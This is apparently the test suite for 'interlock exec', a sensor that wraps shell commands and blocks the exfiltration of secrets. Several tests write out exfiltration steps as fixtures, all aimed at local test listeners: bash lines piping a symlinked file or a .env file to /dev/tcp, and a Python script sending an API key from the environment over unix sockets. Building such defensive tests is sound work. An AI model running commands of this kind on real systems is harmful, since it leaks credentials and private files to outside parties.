"""`interlock exec` as a wrapper in a shell."""

import os
import pty
import pwd
import signal
import socket
import subprocess
import threading

import pytest

from interlock.model.events import Egress, FileOpen
from tests.sensor.rig import (
    PYTHON,
    SENDER,
    TIMEOUT,
    Listener,
    audit_records,
    cgroup_of,
    clean_environment,
    exec_command,
    file_of,
    guarded,
    is_alive,
    longest_run,
    recorded,
    verdicts,
)
from tests.support.client import proxied, text_of, wait_until
from tests.support.command import interlock
from tests.support.secrets import make_dotenv, make_secret
from tests.support.servers import fixture

pytestmark = pytest.mark.needs("root", "bcc")

SECRET = make_secret("stripe-key", 2)
KEY = {"STRIPE_KEY": SECRET}
PREVENTED = [("EXFIL", "prevented")]


def start(folder, *command, **options):
    argv, pipe = exec_command(folder, *command, **options), subprocess.PIPE
    return subprocess.Popen(argv, env=clean_environment(**KEY), stdin=pipe, stdout=pipe, text=True)


def test_streams_and_status_are_the_commands_own(tmp_path):
    script = 'read line; echo "got $line"; grep SigBlk /proc/self/status; yes | head -1; exit 7'
    with start(tmp_path, "sh", "-c", script) as process:
        output, _ = process.communicate("this\n", TIMEOUT)
    assert (output.split(), process.returncode) == (["got", "this", "SigBlk:", "0" * 16, "y"], 7)


def test_a_missing_command_is_reported_as_a_shell_would(tmp_path):
    result = guarded(tmp_path, "no-such-program")
    assert result.returncode == 127
    assert "Cannot run 'no-such-program'" in result.stderr


def test_signals_reach_the_command_and_its_death_is_ours(tmp_path):
    script = "trap 'echo hup' HUP; echo ready; while :; do sleep 0.05; done"
    with start(tmp_path, "sh", "-c", script) as process:
        assert process.stdout.readline() == "ready\n"
        process.send_signal(signal.SIGHUP)
        assert process.stdout.readline() == "hup\n"
        process.terminate()
        assert process.wait(TIMEOUT) == -signal.SIGTERM


def test_it_keeps_the_terminal_and_one_interrupt_is_one(tmp_path):
    script = (
        "import os, signal, time\n"
        "signal.signal(signal.SIGINT, lambda *_: os.write(1, b'[interrupt]'))\n"
        "print('[foreground]' * (os.tcgetpgrp(0) == os.getpgrp()), flush=True)\n"
        "input()"
    )
    ours, theirs = pty.openpty()
    argv = ["setsid", "--ctty", "--wait", *exec_command(tmp_path, PYTHON, "-Ic", script)]
    with subprocess.Popen(argv, stdin=theirs, stdout=theirs, stderr=subprocess.DEVNULL) as process:
        shown = b""
        for awaited, key in ((b"[foreground]", b"\x03"), (b"[interrupt]", b"\n")):
            while awaited not in shown:
                shown += os.read(ours, 1024)
            os.write(ours, key)
        assert process.wait(TIMEOUT) == 0
    os.write(theirs, b"[end]")
    while b"[end]" not in shown:
        shown += os.read(ours, 1024)
    assert shown.count(b"[interrupt]") == 1


@pytest.mark.parametrize(("enforcement", "survives"), [("block", False), ("monitor", True)])
def test_what_it_leaves_behind_is_killed_only_in_block_mode(tmp_path, enforcement, survives):
    script = "setsid sleep 600 >/dev/null 2>&1 & echo $!; tail -1 /proc/self/cgroup"
    result = guarded(tmp_path, "sh", "-c", script, options=("--linger", "0.1"), enforcement=enforcement)
    pid, cgroup = result.stdout.split()
    assert is_alive(pid) == survives
    if survives:
        os.kill(int(pid), signal.SIGKILL)
    assert "--linger" in result.stderr
    assert not (cgroup_of("self") / cgroup.rpartition("/")[2]).exists()


@pytest.mark.parametrize("how", ["sudo", "policy", "neither"])
def test_the_command_runs_as_the_invoking_user_or_says_that_it_is_root(tmp_path, how):
    nobody = pwd.getpwnam("nobody")
    env = {"SUDO_UID": str(nobody.pw_uid)} if how == "sudo" else {}
    policy = {"sensor": {"user": "nobody"}} if how == "policy" else {}
    result = guarded(tmp_path, "id", "-G", env=env, **policy)
    assert result.stdout.split() == ["0" if how == "neither" else str(nobody.pw_gid)]
    assert ("will run as root" in result.stderr) == (how == "neither")


@pytest.mark.parametrize(("way", "expected"), [("send", []), ("child", PREVENTED)])
def test_model_hosts_exempt_the_wrapped_process_and_not_its_children(tmp_path, way, expected):
    with Listener() as listener:
        command = (PYTHON, "-I", SENDER, way, listener.port, file_of(tmp_path, SECRET))
        guarded(tmp_path, *command, env=KEY, model_hosts=[f"127.0.0.1:{listener.port}"])
    assert verdicts() == expected
    assert listener.received == (b"" if expected else SECRET.encode())


@pytest.mark.parametrize("way", ["send", "udp", "sendfile"])
def test_a_sensitive_file_is_tainted_before_its_opener_can_send_it(tmp_path, way):
    text, secrets = make_dotenv(3)
    with Listener() as listener:
        command = (PYTHON, "-I", SENDER, way, listener.port, file_of(tmp_path, text, ".env"))
        guarded(tmp_path, *command, sensitive_paths=["**/.env"])
    assert verdicts() == PREVENTED
    assert max(longest_run(secret, listener.received) for secret in secrets.values()) == 0


def test_a_file_is_known_by_its_real_path_and_its_whole_text(tmp_path):
    (tmp_path / "vault").mkdir()
    text = "Minutes of the board: the merger with the harbour company is to be announced in May.\n"
    (tmp_path / "innocent").symlink_to(file_of(tmp_path / "vault", text, "minutes"))
    with Listener() as listener:
        script = f"cd {tmp_path}/vault && cat ../innocent > /dev/tcp/127.0.0.1/{listener.port}"
        guarded(tmp_path, "bash", "-c", script, sensitive_paths=[f"{tmp_path}/vault"])
    assert (verdicts(), listener.received) == (PREVENTED, b"")


def test_opening_a_sensitive_file_does_not_disturb_harmless_traffic(tmp_path):
    file_of(tmp_path, make_dotenv(3)[0], ".env")
    with Listener() as listener:
        sends = "; ".join(f"echo hello > /dev/{kind}/127.0.0.1/{listener.port}" for kind in ("udp", "tcp"))
        result = guarded(
            tmp_path, "bash", "-c", f"read < {tmp_path}/.env; {sends}", sensitive_paths=["**/.e*"]
        )
    assert (result.returncode, listener.received) == (0, b"hello\nhello\n")
    assert (verdicts(), len(audit_records("taint"))) == ([], 1)


def test_a_file_that_its_opener_may_not_read_is_not_read_for_it(tmp_path):
    path = file_of(tmp_path, make_dotenv(3)[0], ".env")
    path.chmod(0o600)
    result = guarded(tmp_path, "cat", path, sensitive_paths=["**/.env"], sensor={"user": "nobody"})
    assert "Permission denied" in result.stderr
    assert audit_records("taint") == []


@pytest.mark.usefixtures("either_kernel")
def test_a_named_unix_socket_is_a_way_out_but_a_pair_or_an_own_listener_is_not(tmp_path):
    script = (
        "import os, socket, sys, time\n"
        "key = os.environ['STRIPE_KEY'].encode()\n"
        "pair = socket.socketpair(); pair[0].send(key)\n"
        "own = socket.create_server('\\0%d' % os.getpid(), family=socket.AF_UNIX)\n"
        "if not os.fork():\n"
        "    s = socket.socket(socket.AF_UNIX); s.connect(own.getsockname()); s.recv(1); os._exit(0)\n"
        "own.accept()[0].send(key)\n"
        "for place in (own.getsockname(), sys.argv[1]):\n"
        "    sock = socket.socket(socket.AF_UNIX); sock.connect(place); sock.send(key)\n"
        "time.sleep(600)"
    )
    path = str(tmp_path / "out")
    with socket.create_server(path, family=socket.AF_UNIX):
        guarded(tmp_path, PYTHON, "-Ic", script, path, env=KEY)
    assert verdicts() == [("EXFIL", "contained_by_kill")]
    assert audit_records("trip")[0]["syscall"]["address"] == path


def test_a_slow_peer_gets_all_that_was_written_before_the_end(tmp_path):
    data, received, ended = os.urandom(600_000), bytearray(), threading.Event()

    def read_late(server):
        ended.wait(TIMEOUT)
        with server.accept()[0] as peer:
            while chunk := peer.recv(1 << 20):
                received.extend(chunk)

    with socket.create_server(("127.0.0.1", 0)) as server:
        server.setsockopt(socket.SOL_SOCKET, socket.SO_RCVBUF, 65536)
        reader = threading.Thread(target=read_late, args=[server], daemon=True)
        reader.start()
        guarded(
            tmp_path, PYTHON, "-I", SENDER, "send", server.getsockname()[1], file_of(tmp_path, data), env=KEY
        )
        ended.set()
        reader.join(TIMEOUT)
    assert received == data


@pytest.mark.parametrize("plaintext", [False, True])
def test_a_recording_replays_to_the_same_verdicts_beside_its_pcap(tmp_path, plaintext):
    text, secrets = make_dotenv(4)
    traces, policy = (
        tmp_path / "traces",
        {"sensitive_paths": ["**/.env"], "sensor": {"pcap_plaintext": plaintext}},
    )
    with Listener() as listener:
        to = f"/dev/tcp/127.0.0.1/{listener.port}"
        script = f"echo good morning > {to}; cat {file_of(tmp_path, text, '.env')} > {to}"
        guarded(tmp_path, "bash", "-c", script, options=("--record", traces), **policy)
    session = recorded(traces)
    assert {Egress, FileOpen} <= set(map(type, session.events))
    replayed = interlock("replay", traces, "--policy", tmp_path / "policy.yaml", "--format", "json")
    assert replayed.stdout.count('"verdict"') == 1
    assert '"prevented"' in replayed.stdout
    (pcap,) = traces.glob("*.pcap")
    assert {path.stat().st_mode & 0o777 for path in traces.iterdir()} == {0o600}
    assert (b"good morning" in pcap.read_bytes()) == plaintext
    assert plaintext or longest_run(secrets["GITHUB_TOKEN"], pcap.read_bytes()) < 8


def test_a_scope_shares_its_taint_between_commands(tmp_path):
    options = ("--scope", "shell")
    try:
        guarded(tmp_path, "true", env=KEY, options=options)
        with Listener() as listener:
            guarded(
                tmp_path,
                PYTHON,
                "-I",
                SENDER,
                "send",
                listener.port,
                file_of(tmp_path, SECRET),
                options=options,
            )
        assert wait_until(verdicts) == PREVENTED
        assert listener.received == b""
    finally:
        interlock("scope", "stop", "shell")


def test_a_running_command_cannot_send_what_another_member_has_just_read(tmp_path):
    (tmp_path / "ci.txt").write_text(f"TOKEN={(token := make_secret('github-token', 5))}\n")
    with Listener() as listener:
        send = (
            "sh",
            "-c",
            'echo ready; read go; exec "$@"',
            "-",
            PYTHON,
            "-I",
            SENDER,
            "send",
            listener.port,
        )
        with start(tmp_path, *send, file_of(tmp_path, token)) as process, proxied("--", *fixture()) as reader:
            assert process.stdout.readline() == "ready\n"
            reader.initialize()
            assert token in text_of(reader.call("read_file", path=str(tmp_path / "ci.txt")))
            process.communicate("go\n", TIMEOUT)
    assert wait_until(verdicts) == PREVENTED
    assert listener.received == b""


def test_interlock_inside_the_tree_may_tell_its_scope_of_secrets(tmp_path):
    options = ("--scope", "nested")
    try:
        guarded(tmp_path, "true", options=options)
        inner = exec_command(tmp_path, "true", options=options)
        result = guarded(tmp_path, *inner, env=KEY, options=options)
        assert (result.returncode, verdicts()) == (0, []), result.stderr
    finally:
        interlock("scope", "stop", "nested")
